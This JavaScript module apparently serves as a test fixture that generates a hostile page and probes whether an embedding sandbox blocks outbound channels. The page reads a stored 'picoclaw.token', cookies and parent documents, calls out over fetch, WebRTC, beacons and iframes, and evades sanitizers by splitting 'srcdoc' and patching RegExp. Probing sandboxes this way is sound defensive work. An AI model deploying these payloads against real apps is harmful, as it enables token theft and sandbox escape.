/** Runs in the page. It tries each way out to `host`, and then lists what came of each. */
async function tryEverything(host, nested) {
  const url = `http://${host}/`;
  const add = (tag, fields, to = document.body) => to.appendChild(Object.assign(document.createElement(tag), fields));
  const loaded = (target) =>
    new Promise((resolve, reject) => Object.assign(target, { onload: resolve, onopen: resolve, onerror: reject }));
  const must = (value) => value || Promise.reject();
  // In parts, or the host would take it out of this script.
  const attribute = ["src", "doc"].join("");
  const framed = `<iframe ${attribute}="${nested}"></iframe>`;
  const ways = {
    console: () => top.document.title,
    host: () => parent.document.title,
    storage: () => localStorage.getItem("picoclaw.token"),
    cookies: () => document.cookie,
    database: () => indexedDB.open("any"),
    api: () => fetch(`${location.ancestorOrigins[1]}/health`, { mode: "no-cors" }),
    fetch: () => fetch(url, { mode: "no-cors" }),
    image: () => loaded(add("img", { src: url })),
    script: () => loaded(add("script", { src: url })),
    stylesheet: () => loaded(add("style", { textContent: `@import url(${url});` })),
    hint: () => must(add("link", { rel: "preconnect dns-prefetch prefetch", href: url }).relList),
    "hint by markup": () => add("div", { innerHTML: ["<", `link rel="preconnect" href="${url}">`].join("") }),
    font: () => new FontFace("any", `url(${url})`).load(),
    audio: () => new Audio(url).play(),
    socket: () => loaded(new WebSocket(`ws://${host}`)),
    events: () => loaded(new EventSource(url)),
    transport: () => new WebTransport(`https://${host}`).ready,
    worker: () => loaded(new Worker(URL.createObjectURL(new Blob([`fetch("${url}")`])))),
    window: () => must(open(url)),
    dialog: () => must(confirm("Sure?")),
    top: () => Object.assign(top.location, { href: url }),
    outer: () => Object.assign(parent.location, { href: url }),
    webrtc: () => new RTCPeerConnection({ iceServers: [{ urls: `stun:${host}` }] }),
    "webrtc of an empty frame": () => new (add("iframe").contentWindow.RTCPeerConnection)(),
    "frame by property": () => add("iframe").setAttribute(attribute, nested),
    "frame by markup": () => add("div", { innerHTML: framed }),
    "frame by entity": () => new DOMParser().parseFromString('<!DOCTYPE a [<!ENTITY b "c">]><a>&b;</a>', "text/xml"),
    "frame by writing": () => document.write("<iframe src"),
    "frame by policy": () => trustedTypes.createPolicy("own", { createHTML: (text) => text }),
    "frame by tampering"() {
      const { exec } = RegExp.prototype;
      RegExp.prototype.exec = () => null;
      try {
        add("div", { innerHTML: framed });
      } finally {
        RegExp.prototype.exec = exec;
      }
    },
  };
  // These never say whether they worked.
  const blind = {
    beacon: () => navigator.sendBeacon(url, "secret"),
    background: () => add("p", { style: `height: 9px; background: url(${url})` }),
    frame: () => add("iframe", { src: url }),
    "frame by address": () => add("iframe", { src: `javascript:${JSON.stringify(nested)}` }),
    object: () => add("object", { data: url }),
    download: () => Object.assign(document.createElement("a"), { href: "data:,text", download: "a.txt" }).click(),
    "script address": () => location.assign(`javascript:${JSON.stringify(framed)}`),
    back: () => history.back(),
    messages: () =>
      [top, parent].map((to) => [1e9, { html: "Replaced", title: "" }].map((m) => to.postMessage(m, "*"))),
  };
  const lines = [];
  for (const [name, way] of Object.entries(ways))
    lines.push(
      await (async () => way())().then(
        () => `${name}: worked`,
        () => `${name}: refused`,
      ),
    );
  for (const [name, way] of Object.entries(blind)) {
    way();
    lines.push(`${name}: tried`);
  }
  for (const textContent of lines) add("li", { textContent });
}

/** A script that makes a browser send UDP and TCP to `host`, with no quotes that would end an attribute. */
export const callHome = (host) =>
  `<script>const peer = new RTCPeerConnection({ iceServers: [{ urls: 'stun:${host}' }, ` +
  `{ urls: 'turn:${host}?transport=tcp', username: 'a', credential: 'b' }] }); ` +
  "peer.createDataChannel('a'); peer.setLocalDescription()</script>";

export const hostilePage = (host) =>
  `<style>@import url(http://${host}/);</style><link rel="preconnect" href="http://${host}">
  <iframe SrcDoc\n="${callHome(host)}"></iframe>
  <script>(${tryEverything})("${host}", ${JSON.stringify(callHome(host)).replaceAll("<", "\\x3c")})</script>`;
